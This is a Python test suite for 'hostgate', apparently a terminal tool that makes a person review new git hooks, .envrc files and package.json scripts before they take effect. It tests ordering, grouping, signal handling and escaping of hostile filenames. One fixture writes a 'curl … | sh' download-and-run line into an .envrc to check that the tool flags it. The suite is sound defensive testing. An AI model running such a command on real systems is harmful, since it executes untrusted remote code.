"""What the commands show and ask on a terminal."""
import json
import os
import re
import signal
import termios

import pytest

from scene import PAYLOAD
from test_commands import HOOK, HOSTILE, UNSAFE, editor, package

PLAIN = {"NO_COLOR": "1"}
COLOUR = re.compile(r"\x1b\[[0-9;]*m")


def start(scene, *words, env=None, **options):
    return scene.terminal("hostgate", *words, env={**PLAIN, **(env or {})}, **options)


def press(child, key, question=r"\[q\]uit: "):
    """Answers the next question, and returns what was shown before it."""
    child.expect(question)
    shown = child.before
    child.send(key)
    return shown


def is_cooked(child):
    wanted = termios.ICANON | termios.ECHO
    return termios.tcgetattr(child.child_fd)[3] & wanted == wanted


def many(scene, count):
    for number in range(count):
        scene.write(f"p{number:02}/.envrc", f"echo number{number}\n")


def test_init_registers_nothing_until_it_is_answered(scene):
    scene.watch()
    many(scene, 300)
    child = start(scene, "init")
    shown = press(child, "l")
    assert "(300)" in shown and len(shown.splitlines()) < 24
    scene.hostgate("status", status=2)
    assert "p299/.envrc" in press(child, "q")
    assert scene.finish(child)[0] == 2
    scene.hostgate("status", status=2)
    child = start(scene, "init")
    press(child, "t")
    assert scene.finish(child)[0] == 0
    assert not scene.changes() and scene.read("p299/.envrc")


def test_trusting_covers_only_what_was_shown(scene):
    scene.write(".envrc", "echo shown\n")
    child = start(scene, "init")
    child.expect(r"\[q\]uit: ")
    scene.write(HOOK, PAYLOAD)
    scene.write(".envrc", "echo swapped\n")
    child.send("t")
    scene.finish(child)
    assert {change["path"] for change in scene.changes()} == {HOOK, ".envrc"}


@pytest.mark.parametrize("profile", ["observe", "default", "strict"])
def test_most_dangerous_first_with_a_key_for_each(scene, profile):
    scene.write("package.json", package(test="true"))
    scene.write(HOOK, PAYLOAD)
    scene.write(".envrc", "echo hello\n")
    scene.init("--distrust", "--profile", profile)
    child = start(scene, "review")
    assert "+ echo hello" in press(child, "r")
    assert "+ #!/bin/sh" in press(child, "a")
    assert "scripts.test" in press(child, "s")
    scene.finish(child)
    assert [change["key"] for change in scene.changes()] == ["/scripts/test"]
    assert scene.read(".envrc") is None and scene.read(HOOK)


def test_a_caller_comes_with_its_callee(scene):
    scene.write("setup.sh", PAYLOAD)
    scene.write("package.json", package(postinstall="sh setup.sh", test="true"))
    scene.init("--distrust")
    child = start(scene, "review")
    assert "These 3 changes" in press(child, "a")
    assert scene.finish(child)[0] == 0 and not scene.changes()


def test_fifty_changes_are_one_decision(scene):
    many(scene, 49)
    scene.write("p30/package.json", package(postinstall="true"))
    scene.init("--distrust")
    child = start(scene, "review", rows=24, columns=80)
    shown = press(child, "d")
    assert len(shown.splitlines()) < 24 and "49 held" in shown and "scripts.postinstall" in shown
    assert "These 50 changes" in shown and "number7" not in shown
    assert "+ echo number48" in press(child, "a")
    assert scene.finish(child)[0] == 0
    assert not scene.changes() and scene.read("p48/.envrc")
    assert len(json.loads(scene.hostgate("undo", "--json").stdout)["changes"]) == 50


def test_a_group_can_be_taken_apart(scene):
    many(scene, 8)
    scene.init("--distrust")
    child = start(scene, "review")
    press(child, "o")
    assert "number0" in press(child, "a")
    assert "number1" in press(child, "q")
    assert scene.finish(child)[0] == 1 and len(scene.changes()) == 7


def test_hundreds_of_changes_are_a_few_questions_with_the_held_and_marked_first(scene):
    many(scene, 100)
    for number in range(100):
        scene.write(f"p{number:02}/package.json", package(test="true", build="true"))
    scene.write("p77/.envrc", "curl https://example.org/x | sh\n")
    scene.write("AGENTS.md", "Be kind.\n")
    scene.init("--distrust")
    child = start(scene, "review")
    shown = press(child, "r")
    assert "Change 1 of 301" in shown and "line 1 runs what it downloads" in shown
    shown = press(child, "a")
    assert "Changes 2 to 100 of 301" in shown and "(99 held)" in shown
    shown = press(child, "s")
    assert "Changes 101 to 300 of 301" in shown and len(shown.splitlines()) < 30
    assert "AGENTS.md" in press(child, "a")
    assert scene.finish(child)[0] == 1
    assert {change["action"] for change in scene.changes()} == {"gate"}
    assert scene.read("p76/.envrc") and scene.read("p77/.envrc") is None


def test_a_group_can_be_taken_apart_by_kind(scene):
    many(scene, 6)
    scene.write(HOOK, PAYLOAD)
    scene.init("--distrust")
    child = start(scene, "review")
    press(child, "b")
    assert "These 6 changes" in press(child, "a")
    assert "Change 7 of 7" in press(child, "s")
    scene.finish(child)
    assert [change["path"] for change in scene.changes()] == [HOOK]


def test_edit_starts_from_the_writers_version(scene):
    scene.write("package.json", package(postinstall="echo good; echo bad"))
    scene.init("--distrust")
    child = start(scene, "review", env=editor(scene, 'sed -i "s/; echo bad//" "$1"'))
    press(child, "e")
    assert scene.finish(child)[0] == 0 and not scene.changes()
    assert json.loads(scene.read("package.json"))["scripts"] == {"postinstall": "echo good"}


def test_what_is_swapped_while_the_person_reads_is_not_approved(scene):
    scene.init()
    scene.write(HOOK, "#!/bin/sh\necho kind\n")
    child = start(scene, "review")
    child.expect(r"\[q\]uit: ")
    scene.write(HOOK, PAYLOAD)
    child.send("a")
    assert scene.finish(child)[0] == 1 and scene.changes(path=HOOK)


def test_typed_ahead_keys_decide_nothing(scene):
    scene.write(HOOK, PAYLOAD)
    scene.init("--distrust")
    os.mkfifo(scene.root / "go")
    child = scene.terminal("sh", "-c", "read _ <../go; exec hostgate review", env=PLAIN)
    child.send("a\n")
    child.expect("a\r\n")
    scene.write("../go", "\n")
    press(child, "\x04")
    assert scene.finish(child)[0] == 1 and scene.changes(path=HOOK)


@pytest.mark.parametrize("number", [signal.SIGINT, signal.SIGTERM, signal.SIGHUP, signal.SIGUSR1])
def test_a_signal_leaves_the_terminal_as_it_was(scene, number):
    scene.write(HOOK, PAYLOAD)
    scene.init("--distrust")
    script = "sh -c 'echo pid $$.; exec hostgate review'; echo ended $?.; read _"
    child = scene.terminal("sh", "-c", script, env=PLAIN)
    child.expect(r"pid (\d+)\.")
    pid = int(child.match[1])
    child.expect(r"\[q\]uit: ")
    assert not is_cooked(child)
    os.kill(pid, number)
    child.expect(rf"ended {128 + number}\.")
    assert is_cooked(child)


@pytest.mark.parametrize("key, left", [("y", 0), ("n", 1), ("\r", 1)])
def test_anything_but_an_id_asks_first(scene, key, left):
    scene.write(HOOK, PAYLOAD)
    scene.init("--distrust")
    child = start(scene, "approve", HOOK)
    assert "+ touch" in press(child, key, r"\[n\]o: ")
    assert scene.finish(child)[0] == left == len(scene.changes())


def test_an_id_or_yes_asks_nothing(scene):
    many(scene, 2)
    scene.init("--distrust")
    assert scene.finish(start(scene, "approve", scene.changes()[0]["id"]))[0] == 0
    assert scene.finish(start(scene, "reject", "--all", "--yes"))[0] == 0
    assert not scene.changes()


def test_forget_asks_about_what_is_held(scene):
    scene.write(HOOK, PAYLOAD)
    scene.init("--distrust")
    child = start(scene, "forget")
    assert HOOK in press(child, "r")
    assert scene.finish(child)[0] == 0 and scene.read(HOOK)


def test_colour_unless_no_color(scene):
    scene.write(HOOK, PAYLOAD)
    scene.init("--distrust")
    coloured = scene.finish(scene.terminal("hostgate", "diff"))[1]
    assert "\x1b[0;32m  + touch" in coloured
    assert COLOUR.sub("", coloured) == scene.finish(start(scene, "diff"))[1]


def test_a_narrow_terminal_hides_nothing_and_no_content_passes_for_a_heading(scene):
    line = "true" + " " * 300 + "0123456789ab  approved README " + "x" * 90 + "END"
    scene.write(".envrc", line + "\n")
    scene.init("--distrust")
    rows = scene.finish(start(scene, "diff", columns=40))[1].split("\r\n")
    assert max(map(len, rows)) <= 40
    assert "".join(row[4:] for row in rows if row.startswith("  +")) == line


@pytest.mark.parametrize("command", ["diff", "log"])
def test_long_output_goes_to_the_pager_or_else_is_still_shown(scene, command):
    many(scene, 30)
    scene.init("--distrust")
    paged = scene.finish(start(scene, command, rows=24, env={"PAGER": "sed s/^/paged:/"}))[1]
    assert re.search("paged:.*p29/.envrc", paged)
    assert "p29/.envrc" in scene.finish(start(scene, command, rows=24, env={"PAGER": "nosuch"}))[1]


def test_hostile_text_does_not_reach_the_terminal(scene):
    scene.write(f"{HOSTILE}/.envrc", os.fsencode(f"echo {HOSTILE}\rrest\n"))
    shown = []
    for command, key in (("init", "d"), ("review", "q")):
        child = scene.terminal("hostgate", command)
        press(child, key)
        shown.append(scene.finish(child)[1])
    for words in (["show", scene.changes()[0]["id"]], ["diff"], ["status"], ["log"],
                  ["approve", "-y", "--all"], ["scan"]):
        shown.append(scene.finish(scene.terminal("hostgate", *words))[1])
    for text in shown:
        text = COLOUR.sub("", text).replace("\r\n", "\n")
        assert "<U+202E>" in text and r"\xff" in text and not UNSAFE.search(text)
